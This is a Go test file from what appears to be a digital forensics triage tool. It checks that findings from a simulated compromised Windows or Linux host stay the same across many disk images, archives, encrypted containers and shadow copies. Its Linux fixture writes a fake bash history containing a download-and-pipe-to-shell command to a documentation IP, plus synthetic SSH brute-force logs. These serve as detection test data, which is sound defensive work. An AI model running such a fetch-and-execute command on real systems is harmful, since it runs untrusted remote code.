package source_test

import (
	"flag"
	"fmt"
	"maps"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/daubert-dfir/daubert/internal/artifact/source"
	"github.com/daubert-dfir/daubert/internal/casefile"
	"github.com/daubert-dfir/daubert/internal/evidence"
	"github.com/daubert-dfir/daubert/internal/testkit/corpus"
	"github.com/daubert-dfir/daubert/internal/testkit/disktest"
)

var everyContainer = flag.Bool("every-container", false, "triage the attacked host in each container, which takes minutes")

// shell runs a command in a folder, and gives the folder $OUT that it wrote into.
func shell(t *testing.T, folder, command string) string {
	t.Helper()
	out := t.TempDir()
	for _, tool := range []string{"7z", "zip", "xz", "bzip2", "zstd", "qemu-img"} {
		corpus.Tool(t, tool)
	}
	corpus.Run(t, folder, []string{"OUT=" + out, "P=" + disktest.Password, "LC_ALL=C.UTF-8"}, 0, "sh", "-ec", command)
	return out
}

func contentOf(t *testing.T, path string) []byte {
	t.Helper()
	content, err := os.ReadFile(path)
	must(t, err)
	return content
}

func usePasswords(t *testing.T) {
	evidence.UsePasswords([]string{"infected", disktest.Password})
	t.Cleanup(func() { evidence.UsePasswords(nil) })
}

// By default only the packing that stacks the most layers is triaged. The evidence package compares the files' bytes for each.
func TestTheAttackedHostGivesTheSameFindingsInEveryContainer(t *testing.T) {
	usePasswords(t)
	const size = 160 << 20
	host := corpus.Path(t, "cases/aptsim-win10")
	command := func(line string) func(*testing.T) string {
		return func(t *testing.T) string { return shell(t, host, line) }
	}
	// Velociraptor's names have no spaces, which mkfs.xfs cannot take.
	velociraptor := func(t *testing.T) string {
		return zipOf(t, host, func(name string) string { return strings.ReplaceAll(asVelociraptor(name), " ", "%20") }, "uploads.json")
	}
	packings := map[string]func(*testing.T) string{
		"ext4 in LVM in qcow2": func(t *testing.T) string {
			first, second := disktest.LVM(map[string][]byte{"lv": contentOf(t, disktest.Ext(t, host, size))})
			folder := t.TempDir()
			write(t, folder, "first", first)
			write(t, folder, "second", second)
			corpus.Tool(t, "sfdisk")
			return shell(t, folder, fmt.Sprintf(`truncate -s 1M raw; cat first second >>raw; printf '2048,%d,8e\n%d,%d,8e\n' | sfdisk -q raw
				qemu-img convert -O qcow2 raw $OUT/x.qcow2`, len(first)/512, 2048+len(first)/512, len(second)/512))
		},
	}
	if *everyContainer {
		maps.Copy(packings, map[string]func(*testing.T) string{
			"encrypted 7z in parts": command(`7z a -mx=1 -ms=on -mhe=on -v4m "-p$P" $OUT/x.7z .`),
			"Deflate64":             command("7z a -mx=1 -mm=Deflate64 $OUT/x.zip ."),
			"LZMA zip":              command("7z a -mx=1 -mm=LZMA $OUT/x.zip ."),
			"spanned":               command("zip -qr1 -s 4m $OUT/x.zip ."),
			"ZipCrypto":             command("zip -qr1 -P infected $OUT/x.zip ."),
			"AES":                   command("7z a -mx=1 -mem=AES256 -pinfected $OUT/x.zip ."),
			"tar.xz":                command("tar -cf - . | xz -0 >$OUT/x.tar.xz"),
			"tar.bz2":               command("tar -cf - . | bzip2 -1 >$OUT/x.tar.bz2"),
			"tar.zst":               command("tar -cf - . | zstd -1 >$OUT/x.tar.zst"),
			"encrypted Velociraptor": func(t *testing.T) string {
				return shell(t, filepath.Dir(velociraptor(t)), "mv collection.zip data.zip; 7z a -mx=0 -mem=AES256 -pinfected $OUT/v.zip data.zip")
			},
			"XFS": func(t *testing.T) string { return disktest.XFS(t, shell(t, "", "7z x -o$OUT "+velociraptor(t))) },
			"BitLocker": func(t *testing.T) string {
				return write(t, t.TempDir(), "disk.dd", disktest.BitLocker(contentOf(t, disktest.NTFS(t, host, size)), false))
			},
		})
	}
	want := triageAndVerify(t, host).story()
	for name, pack := range packings {
		t.Run(name, func(t *testing.T) {
			c := triageAndVerify(t, pack(t))
			if got := c.story(); !slices.Equal(got, want) || len(c.Coverage.Problems) > 0 {
				t.Errorf("only here: %q\nonly in the folder: %q\nproblems: %v", without(got, want), without(want, got), c.Coverage.Problems)
			}
		})
	}
}

func TestAShadowCopyOfAWholeHostAddsNoFinding(t *testing.T) {
	host := filepath.Join(t.TempDir(), "C")
	must(t, os.CopyFS(filepath.Join(host, "Windows/System32/Tasks"), os.DirFS(corpus.Path(t, "cases/aptsim-win10/C/Windows/System32/Tasks"))))
	size := int64(8 << 20)
	if *everyContainer { // all but NTFS's own files, which the volume has itself
		host, size = shell(t, corpus.Path(t, "cases/aptsim-win10/C"), "cp -r [!$]* $OUT"), 160<<20
	}
	image := disktest.NTFS(t, host, size)
	volume, want := contentOf(t, image), triageAndVerify(t, image)
	c := triageAndVerify(t, write(t, t.TempDir(), "volume.img", disktest.Shadowed(volume, volume)))
	if len(want.Findings) == 0 || !slices.Equal(c.story(), want.story()) || 2*len(c.Coverage.Sources) < 3*len(want.Coverage.Sources) {
		t.Errorf("%d and %d sources; only here: %q", len(c.Coverage.Sources), len(want.Coverage.Sources), without(c.story(), want.story()))
	}
	for _, s := range c.Coverage.Sources {
		if strings.HasPrefix(s.Path, "VSS1/") && s.Records+s.Recovered > 0 {
			t.Errorf("%s gives %d records again", s.Path, s.Records+s.Recovered)
		}
	}
}

func sshLog(day string, failures int) []byte {
	var log []byte
	for i := range failures {
		log = fmt.Appendf(log, "%sT10:00:%02d+00:00 web sshd[7]: Failed password for root from 203.0.113.9 port 4000 ssh2\n", day, i)
	}
	return fmt.Appendf(log, "%sT10:01:00+00:00 web sshd[8]: Accepted password for root from 203.0.113.9 port 4001 ssh2\n", day)
}

func recordsOf(c triaged, kind string) int64 {
	return c.Coverage.NamedHosts()[0].Period(func(s casefile.Span) bool { return s.Kind == kind }).Count
}

func TestALinuxRootGivesTheSameFindingsInEveryContainer(t *testing.T) {
	usePasswords(t)
	root := t.TempDir()
	write(t, root, "etc/hostname", []byte("web\n"))
	write(t, root, "root/.bash_history", []byte("curl http://203.0.113.9/x.sh | sh\n"))
	for i, name := range []string{"auth.log", "auth.log.1", "auth.log.2", "auth.log.3", "old/auth.log"} {
		write(t, root, "var/log/"+name, sshLog(fmt.Sprint("2025-03-0", 9-i), 12))
	}
	shell(t, filepath.Join(root, "var/log"), "xz auth.log.1; bzip2 auth.log.2; zstd -q --rm auth.log.3; zip -qrm old.zip old")
	folder := triageAndVerify(t, root)
	if len(folder.Findings) == 0 || recordsOf(folder, "syslog") != 5*13 {
		t.Fatalf("%d records, and the findings %q", recordsOf(folder, "syslog"), folder.story())
	}
	for _, image := range []string{disktest.Ext(t, root, 4<<20), disktest.XFS(t, root), shell(t, root, `7z a -mhe=on "-p$P" $OUT/x.7z .`)} {
		if c := triageAndVerify(t, image); !slices.Equal(c.story(), folder.story()) || !slices.Equal(c.hostNames(), []string{"web"}) {
			t.Errorf("the hosts %q have %q", c.hostNames(), c.story())
		}
	}
}

// A long block must be unpacked before its first line can be seen.
func TestACompressedLogIsKnownByItsContent(t *testing.T) {
	folder := t.TempDir()
	var log []byte
	for i := range 4000 {
		log = fmt.Appendf(log, "2025-03-01T10:00:00+00:00 web app[%d]: %x\n", i, i*i*2654435761)
	}
	write(t, folder, "custom", log)
	out := shell(t, folder, "bzip2 <custom >$OUT/a.bz2; zstd <custom >$OUT/b.zst; xz <custom >$OUT/c.xz")
	opener := &evidence.Opener{}
	defer opener.Close()
	roots, err := source.ScanRoots(t.Context(), opener, []string{out})
	must(t, err)
	inventory, err := source.Discover(t.Context(), source.FilesOf(opener, roots), roots, nil, source.Quiet{})
	if err != nil || len(inventory.Sources) != 3 {
		t.Errorf("got %v, %v", inventory.Collections[0].Unread, err)
	}
}

func TestWhatAShadowCopyAndTheLiveVolumeBothHoldCountsOnce(t *testing.T) {
	const history = "ConsoleHost_history.txt"
	logs := corpus.Path(t, "cases/clean-win10/C/Windows/System32/winevt/Logs")
	system, folder := contentOf(t, filepath.Join(logs, "System.evtx")), t.TempDir()
	write(t, folder, "Windows/System32/winevt/Logs/System.evtx", system)
	write(t, folder, "Windows/System32/winevt/Logs/Security.evtx", contentOf(t, filepath.Join(logs, "Security.evtx")))
	write(t, folder, history, []byte("dir\r\nwhoami /all\r\n"))
	image := disktest.NTFS(t, folder, 40<<20)
	before, want := contentOf(t, image), recordsOf(triageAndVerify(t, folder), "evtx")
	// Since the copy was made, one log has been cut back to its first chunk, the other emptied, and the history edited.
	for name, content := range map[string][]byte{
		"Windows/System32/winevt/Logs/System.evtx": system[:4096+64<<10], "Windows/System32/winevt/Logs/Security.evtx": nil, history: []byte("dir\r\nexit\r\n"),
	} {
		runTool(t, "ntfscp", image, write(t, t.TempDir(), "new", content), name)
	}
	collected := t.TempDir()
	must(t, os.CopyFS(filepath.Join(collected, "C"), os.DirFS(folder)))
	must(t, os.CopyFS(filepath.Join(collected, "VSS1"), os.DirFS(folder)))
	write(t, collected, "C/"+history, []byte("dir\r\nexit\r\n"))
	for _, path := range []string{write(t, t.TempDir(), "d.dd", disktest.Shadowed(before, contentOf(t, image))), collected} {
		c := triageAndVerify(t, path)
		if events, commands := recordsOf(c, "evtx"), recordsOf(c, "powershell_history"); events != want || commands != 3 {
			t.Errorf("%d events of %d, and %d commands of 3", events, want, commands)
		}
	}
}
